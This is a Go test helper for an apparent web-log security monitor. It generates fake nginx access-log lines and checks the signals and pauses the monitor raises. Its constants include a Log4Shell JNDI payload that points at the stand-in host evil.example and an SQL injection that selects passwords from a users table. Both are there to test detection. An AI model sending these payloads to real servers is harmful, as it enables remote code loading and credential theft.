package monitor

import (
	"cmp"
	"fmt"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/beamguard/beam/core/finding"
	"github.com/beamguard/beam/core/monitor/pause"
)

const (
	attacker = "203.0.113.9"
	browser  = "Mozilla/5.0 (X11; Linux x86_64; rv:140.0) Gecko/20100101 Firefox/140.0"
	log4j    = "/?q=${jndi:ldap://evil.example/a}"
	sqli     = "/item?id=1%27%20UNION%20SELECT%20password%20FROM%20users--"
)

// watch is a Monitor with all that it has said.
type watch struct {
	*Monitor
	t        *testing.T
	clock    time.Time
	findings []finding.Finding
	alerts   []finding.Finding
	pauses   []pause.Request
	notices  []string
}

func newWatch(t *testing.T, config Config) *watch {
	t.Helper()
	w := &watch{t: t, clock: time.Date(2027, 1, 2, 10, 0, 0, 0, time.UTC)}
	config.Report = func(f finding.Finding, alert bool) {
		if i := slices.IndexFunc(w.findings, func(old finding.Finding) bool { return old.ID == f.ID }); i >= 0 {
			w.findings[i] = f
		} else {
			w.findings = append(w.findings, f)
		}
		if alert {
			w.alerts = append(w.alerts, f)
		}
	}
	config.Pause = func(r pause.Request) { w.pauses = append(w.pauses, r) }
	config.Notice = func(_, text string) { w.notices = append(w.notices, text) }
	var err error
	if w.Monitor, err = New(config); err != nil {
		t.Fatal(err)
	}
	return w
}

// visit is requests in nginx's format. In any field, # stands for the request's number, and ## for that over 250.
type visit struct {
	from, user, ask           string
	status                    int
	referer, agent, forwarded string
	// times is 1 if left out, and every is a tenth of a second.
	times int
	every time.Duration
}

func (v visit) line(i int, at time.Time) []byte {
	text := fmt.Sprintf(`%s - %s [%s] "%s HTTP/1.1" %d 512 "%s" "%s"`, cmp.Or(v.from, attacker), cmp.Or(v.user, "-"),
		at.Format("02/Jan/2006:15:04:05 -0700"), v.ask, v.status, cmp.Or(v.referer, "-"), cmp.Or(v.agent, browser))
	if v.forwarded != "" {
		text += ` "` + v.forwarded + `"`
	}
	return []byte(strings.NewReplacer("##.#", fmt.Sprintf("%d.%d", i/250, i%250+1), "#", fmt.Sprint(i)).Replace(text))
}

func (w *watch) send(visits ...visit) *watch {
	for _, v := range visits {
		for i := range max(v.times, 1) {
			w.clock = w.clock.Add(cmp.Or(v.every, time.Second/10))
			w.Line("access.log", v.line(i, w.clock), time.Time{})
		}
	}
	w.Flush(time.Time{})
	return w
}

func (w *watch) log(times int, line string) *watch {
	for i := range times {
		w.clock = w.clock.Add(time.Second / 10)
		w.Line("app.log", []byte(strings.ReplaceAll(line, "#", fmt.Sprint(i))), w.clock)
	}
	w.Flush(w.clock)
	return w
}

// signals lists the signals raised, each once.
func (w *watch) signals() string {
	var all []string
	for _, f := range w.findings {
		if name, is := strings.CutPrefix(f.Rule, "signal."); is {
			all = append(all, name)
		}
	}
	slices.Sort(all)
	return strings.Join(slices.Compact(all), " ")
}

func (w *watch) paused() string {
	var all []string
	for _, r := range w.pauses {
		all = append(all, r.Target+" "+string(r.Scope))
	}
	slices.Sort(all)
	return strings.Join(slices.Compact(all), ", ")
}

func (w *watch) want(signals, paused string) {
	w.t.Helper()
	if w.signals() != signals || w.paused() != paused {
		w.t.Errorf("raised %q and paused %q, want %q and %q", w.signals(), w.paused(), signals, paused)
	}
}
